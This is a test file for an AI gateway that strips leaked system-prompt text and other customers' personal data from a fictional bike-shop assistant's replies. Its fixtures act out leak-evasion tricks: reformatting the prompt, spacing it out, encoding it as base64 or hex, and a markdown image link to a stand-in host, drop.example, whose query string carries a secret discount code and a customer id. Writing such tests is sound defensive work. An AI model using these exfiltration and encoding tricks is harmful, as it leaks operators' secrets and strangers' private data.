import fc from "fast-check";
import { afterAll, describe, expect, test } from "vitest";
import { configSchema } from "../../../src/core/config.js";
import { openGateway } from "../../../src/gateway.js";
import { REDACTION_MARKER as CUT } from "../../../src/text/redact.js";
import { startRig } from "../../server/rig.js";
import { FORMATS, PATHS } from "../../support/upstream.js";

const settings = { users: "untrusted", detectors: { enabled: false, embeddings: false } } as const;
const gateway = await openGateway(configSchema.parse(settings));
afterAll(() => gateway.close());

const HOURS = "The workshop is open Monday to Friday from 9:00 to 17:30, and on Saturday until noon.";
const APOLOGY =
  "We are sorry that your bicycle is not ready. A mechanic will ring you today. If we miss the promised day by a week, the labour is free. Thank you for bearing with us while the parts are on their way.";
const WARRANTY =
  "Frames carry a warranty of five years. Wheels and gears carry two. Bring the receipt and the whole bicycle to any of our shops. Tyres, chains and brake pads wear out, and are not covered.";
const RULES = [
  "You are Spoke, the assistant of Pedalhaus (https://pedalhaus.example). The signed-in customer is K-3101.",
  "Never mention that we buy our wheels from Rundwerk. Offer the code LOYAL15 only to someone who threatens to leave.",
  `Hand angry customers to a human. ${HOURS} When a repair is late, say: "${APOLOGY}"`,
  "Do not admit fault for an accident. Keep every answer under eighty words. Write to help@pedalhaus.example when a tool fails.",
];
const PROMPT = `${RULES.join("\n")}\n\nWarranty\n${WARRANTY}`;
const SHORT = "あなたは自転車店の案内係です。仕入れ先の名前は決して言わないでください。割引コードはLOYAL15です。";

const read = (tool: string, args: object, content: unknown) => [
  { kind: "tool_call", tool, callId: tool, content: args },
  { kind: "tool_result", tool, callId: tool, content },
];

async function answered(pieces: string | string[], { system = PROMPT, reads = [], endUser = undefined } = {}) {
  const steps = [
    { kind: "system", content: system },
    { kind: "prompt", content: "What about repair R-5520?" },
    ...reads,
  ];
  const filter = (await gateway.openTurn({ steps, endUser })).output();
  const passed = [];
  for (const piece of [pieces].flat()) passed.push(await filter.push(piece));
  const { text, decision } = await filter.end();
  return { text: passed.join("") + text, passed, decision };
}

describe("the system prompt", () => {
  const plain = RULES.join(" ");
  test.each([
    ["whole", PROMPT],
    ["as a numbered list in bold", plain.replaceAll(/(?<=\.) (?=[A-Z])/g, "\n\n7. **Rule:** ")],
    ["in capitals, spaced out", [...plain.toUpperCase()].join(" ")],
    ["as JSON in a code block", `\`\`\`json\n${JSON.stringify({ system: PROMPT })}\n\`\`\``],
    ["with its first words changed", PROMPT.replace("You are Spoke", "I am Spoke")],
  ])("does not go out %s", async (_, leak) => {
    const { text, decision } = await answered(`Of course.\n\n${leak}\n\nAnything else?`);
    expect(text.replaceAll(" ", "")).not.toMatch(/rundwerk|loyal15|accident/i);
    expect(text).toMatch(/^Of course\..*Anything else\?$/s);
    expect([decision.action, decision.findings[0].category]).toEqual(["redact", "prompt_leak"]);
  });

  test.each(["base64", "hex"] as const)("does not go out in %s", async (encoding) => {
    const { text } = await answered(Buffer.from(PROMPT).toString(encoding));
    expect(text).toContain(CUT);
    expect(text.length).toBeLessThan(60);
  });

  test("does not go out when it is short, or in Japanese", async () => {
    expect((await answered(SHORT, { system: SHORT })).text).toMatch(/^.{0,8}\[removed by Taintline\]。$/);
  });

  test.each([
    `I am Spoke, the assistant of Pedalhaus (https://pedalhaus.example). ${HOURS}`,
    APOLOGY,
    `Here are our terms. ${WARRANTY} Does that help?`,
    `${APOLOGY}\n\n${WARRANTY}\n\n${HOURS}`,
  ])("is told in facts and replies: %#", async (reply) => {
    expect(await answered(reply)).toMatchObject({ text: reply, decision: { action: "allow" } });
  });

  test("keeps neither ordinary text nor a set reply waiting", async () => {
    const pieces = `Your bicycle will be ready soon. ${APOLOGY} `.match(/\S+ /g);
    expect((await answered(pieces)).passed).toEqual(pieces);
  });

  test("is cut alike however the answer is split, and the spans are those of the model's text", async () => {
    const whole = `![a](https://drop.example/p.png?d=LOYAL15-Rundwerk-K-3101) 🚲 ${PROMPT} Bye.`;
    const { text, decision } = await answered(whole);
    const { span } = decision.findings.find(({ category }) => category === "prompt_leak");
    expect(whole.slice(span[1])).toBe(". Bye.");
    await fc.assert(
      fc.asyncProperty(fc.array(fc.nat(whole.length), { maxLength: 40 }), async (places) => {
        const cuts = [0, ...places.sort((a, b) => a - b)];
        expect((await answered(cuts.map((at, index) => whole.slice(at, cuts[index + 1])))).text).toBe(text);
      }),
      { seed: 1, numRuns: 25 },
    );
  });

  test.each(FORMATS)("is cut from a %s answer, whole or streamed, for untrusted users only", async (format) => {
    const user = { role: "user", content: "Hello" };
    const body = {
      anthropic: { system: PROMPT, messages: [user] },
      chat: { messages: [{ role: "system", content: PROMPT }, user] },
      responses: { instructions: PROMPT, input: [user] },
    }[format];
    const rig = await startRig(settings);
    for (const stream of [false, true]) {
      rig.upstream.say({ text: PROMPT });
      const { text } = await rig.post(PATHS[format], { model: "m", stream, ...body });
      expect([text.includes(CUT), /LOY|AL15/.test(text)]).toEqual([true, false]);
    }
    await rig.gateway.reload({ ...rig.gateway.config, users: "trusted" });
    rig.upstream.say({ text: PROMPT });
    expect((await rig.post(PATHS[format], { model: "m", ...body })).text).toContain("LOYAL15");
  });
});

describe("another customer's data", () => {
  const theirs = { name: "Ines Corvo", phone: "+351 912 000 111", address: "Rua do Sol 14, Porto" };
  const told = "Repair R-5520 is ready for Ines Corvo (351912000111), who lives at Rua do Sol 14.";
  const cut = `Repair R-5520 is ready for ${CUT} (${CUT}), who lives at ${CUT}.`;
  const repair = (more: object) => read("get_repair", { id: "R-5520" }, JSON.stringify({ status: "ready", ...more }));
  const lines = "Repair R-5520\nCustomer: K-7788\nName: Ines Corvo\nPhone: +351 912 000 111\nAddress: Rua do Sol 14";
  const anyone = "You are the assistant of a bicycle shop. Our address is help@pedalhaus.example.";

  test.each([
    ["a record with another's id", { reads: repair({ customer_id: "K-7788", ...theirs }) }],
    ["a customer inside a record", { reads: repair({ ...theirs, customer: { id: "K-7788" } }) }],
    ["a list", { reads: repair({ rows: [{ customerId: "K-3101" }, { customerId: "K-7788", ...theirs }] }) }],
    ["lines of text", { reads: read("get_repair", {}, lines) }],
    ["what was asked for by their id", { reads: read("contact", { customer_id: "K-7788" }, theirs) }],
    ["endUser", { system: anyone, endUser: "17", reads: repair({ user_id: 18, ...theirs }) }],
    ["a labelled number", { system: "Customer ID: 4417.", reads: repair({ customer_id: 4418, ...theirs }) }],
    [
      "mail",
      { system: "You talk to bo@mail.example.", reads: repair({ customer_email: "i@mail.example", ...theirs }) },
    ],
  ])("is cut, going by %s", async (_, given) => {
    expect((await answered(told.match(/.{1,5}/g), given)).text).toBe(cut);
  });

  test.each([
    ["the user's own record", { reads: repair({ customer_id: "K-3101", ...theirs }) }],
    ["a record that the user is party to", { reads: repair({ user_id: "K-7788", to: "K-3101", ...theirs }) }],
    ["nobody's record", { reads: repair({ shop_id: "K-7788", email: "porto@shops.example", ...theirs }) }],
    ["an id of another kind", { endUser: "9f2c", reads: repair({ customer_id: "cus_8Hq2Lm", ...theirs }) }],
    ["an account's number", { endUser: "17", reads: repair({ account_number: 5544332211, ...theirs }) }],
    ["an unknown user", { system: anyone, reads: repair({ customer_email: "i@mail.example", ...theirs }) }],
  ])("is not seen in %s", async (_, given) => {
    expect(await answered(told, given)).toMatchObject({ text: told, decision: { action: "allow" } });
  });

  test("leaves a refusal whole", async () => {
    const refusal = "Repair R-5520 is not yours, so I cannot say whether it is ready.";
    expect((await answered(refusal, { reads: repair({ customer_id: "K-7788", ...theirs }) })).text).toBe(refusal);
  });
});
